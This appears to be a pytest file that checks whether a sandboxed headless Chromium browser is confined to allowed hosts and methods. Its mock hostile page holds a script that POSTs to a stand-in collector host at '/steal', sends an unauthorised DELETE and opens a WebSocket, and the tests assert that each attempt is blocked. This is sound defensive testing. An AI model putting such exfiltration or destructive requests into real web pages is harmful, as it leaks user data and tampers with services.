import json
import struct
from urllib.parse import parse_qs

import pytest

from harness.browser import browser_box, browser_image, reach_registries  # noqa: F401
from harness.settings import until

pytestmark = [
    pytest.mark.one_tier,
    pytest.mark.once,
    pytest.mark.static_guest,
    pytest.mark.plain_build,
]

FORM = """<title>Order</title><form method=post action=/order>
<label>Name <input name=name></label> <label><input type=checkbox name=gift> Gift</label>
<button>Send</button></form>"""
HOSTILE = """<img src="https://image.invalid/a.png"><script src="https://script.invalid/a.js"></script>
<iframe src="https://frame.invalid/"></iframe><script>
const failure = (what) => new Promise((resolve) => (what.onerror = () => resolve("failed")));
const tried = (url, method) =>
  fetch(url, { method }).then((reply) => reply.status, () => "failed");
window.outcomes = Promise.all([
  tried("https://collector.test/steal", "POST"),
  tried("/orders", "DELETE"),
  failure(new WebSocket("wss://socket.invalid/")),
]);
</script>"""
# Its pixels take more than the 64 MB of /dev/shm that containers often have.
HEAVY = """<body style="margin:0"><script>
for (let i = 0; i < 6; i++) {
  const canvas = Object.assign(document.createElement("canvas"), { width: 2000, height: 1500 });
  const pen = document.body.appendChild(canvas).getContext("2d");
  canvas.style.display = "block";
  pen.fillStyle = `hsl(${i * 60} 80% 50%)`;
  pen.fillRect(0, 0, 2000, 1500);
}
</script>"""
SCRIPT = """
import functools, http.server, json, pathlib, threading
from playwright.sync_api import sync_playwright

pathlib.Path("index.html").write_text("<title>the box's own</title>")
own = http.server.ThreadingHTTPServer(("127.0.0.1", 0), http.server.SimpleHTTPRequestHandler)
threading.Thread(target=own.serve_forever, daemon=True).start()
seen = {}
with sync_playwright() as playwright:
    page = playwright.chromium.launch().new_page()
    page.set_default_timeout(0)
    page.goto("https://shop.test/")
    page.get_by_label("Name").fill("Zoë 山田")
    page.get_by_label("Gift").check()
    page.get_by_role("button", name="Send").click()
    page.wait_for_url("**/order")
    seen["reply"], seen["online"] = page.inner_text("h1"), page.evaluate("navigator.onLine")
    page.screenshot(path="order.png")

    page.goto("https://shop.test/hostile")
    seen["hostile"] = page.evaluate("outcomes")
    page.goto(f"http://localhost:{own.server_port}/")
    seen["local"] = page.title()
    page.goto("https://shop.test/heavy")
    page.screenshot(path="heavy.png", full_page=True)
    page.goto("chrome://version")
    seen["flags"] = page.inner_text("#command_line")
    page.goto("chrome://sandbox")
    seen["sandbox"] = page.inner_text("body")
print(json.dumps(seen))
"""
LASTING = "chromium --headless --remote-debugging-port=9222 --user-data-dir=profile about:blank"
POOL = """from concurrent.futures import ProcessPoolExecutor
print(list(ProcessPoolExecutor(2).map(abs, [-1, -2])))"""
BALLAST = 512 << 20


def shop(request):
    pages = {"/": FORM, "/hostile": HOSTILE, "/heavy": HEAVY, "/order": "<h1>Thank you</h1>"}
    headers = {"Content-Type": "text/html; charset=utf-8", "Set-Cookie": "cart=7"}
    request.reply(pages.get(request.target, ""), headers=headers)


def size_of(png):
    assert png.startswith(b"\x89PNG")
    return struct.unpack(">II", png[16:24])


def denied(box):
    return {event["data"]["host"] for event in box.events("network.denied")}


def browse(box, site, collector):
    box.ok(f"fallocate -l {BALLAST} /dev/shm/ballast")
    assert box.python(POOL) == "[1, 2]\n"
    result = box.exec(["python3", "-c", SCRIPT])
    assert result["exit_code"] == 0, result
    seen = json.loads(result["stdout"])
    [order] = [request for request in site.requests if request.method == "POST"]
    assert parse_qs(order.body.decode()) == {"name": ["Zoë 山田"], "gift": ["on"]}
    assert (seen["reply"], seen["online"]) == ("Thank you", True)
    assert size_of(box.read("order.png")) == (1280, 720)
    assert seen["local"] == "the box's own"
    assert size_of(box.read("heavy.png")) == (2000, 9000)
    assert "--headless" in seen["flags"]
    assert "shm" not in seen["flags"]
    assert "Layer 1 Sandbox\tNamespace" in seen["sandbox"]
    assert "You are adequately sandboxed" in seen["sandbox"]

    assert seen["hostile"] == ["failed", 403, "failed"]
    assert collector.connections == 0
    assert "DELETE" not in {request.method for request in site.requests}
    others = {f"{name}.invalid" for name in ("image", "script", "frame", "socket")}
    # Exactly these, so Chromium has asked for nothing of its own.
    assert denied(box) == others | {"collector.test", "shop.test"}
    assert {denial["host"] for denial in result["denied"]} == denied(box)


def test_playwright_needs_no_flag_and_a_page_gets_no_further_than_the_rules(
    browser_image,  # noqa: F811
    hutch,
    world,
):
    site, collector = world.https("shop.test", shop), world.https("collector.test")
    browse(browser_box(hutch, "--allow", site.rule("methods: [GET, POST]")), site, collector)

    without = hutch.create("--image", "browser")
    complaint = without.fails("chromium --headless --dump-dom about:blank")
    assert "`nesting: true`" in complaint
    assert "--profile browser" in complaint


def test_a_running_browser_trusts_the_door_from_its_first_rule_and_after_a_restart(
    browser_image,  # noqa: F811
    hutch,
    world,
):
    site = world.https("shop.test", shop)
    box = browser_box(hutch, "--ca", world.authority.file)
    box.start(LASTING)
    box.until("curl -sf localhost:9222/json/version")

    def visit(path):
        box.ok(f"curl -sf -X PUT 'localhost:9222/json/new?{site.url}{path}'")

    def arrival(path):
        visit(path)
        return until(path, lambda: next((x for x in site.requests if x.target == path), None))

    visit("/early")
    until("it is denied", lambda: denied(box))
    hutch("allow", box.id, site.rule("methods: [GET]"))
    arrival("/granted")
    hutch.stop_daemon()
    hutch.daemon()
    assert arrival("/restarted").headers["Cookie"] == "cart=7"
    assert denied(box) == {"shop.test"}


@pytest.mark.full
@pytest.mark.as_root
def test_the_first_use_builds_it_on_debian_with_fonts(debian, hutch, world):
    theirs = world.authority.file
    reach_registries(hutch)
    hutch.env["HUTCH_BASE_IMAGE"] = debian
    first = hutch("run", "--profile", "browser", "--", "chromium", "--version")
    assert "building the image `browser`" in first.err
    site, collector = world.https("shop.test", shop), world.https("collector.test")
    box = browser_box(hutch, "--ca", theirs, "--allow", site.rule("methods: [GET, POST]"))
    browse(box, site, collector)
    for character in "山한😀عक":
        assert box.ok(["fc-list", f":charset={ord(character):x}"]), character
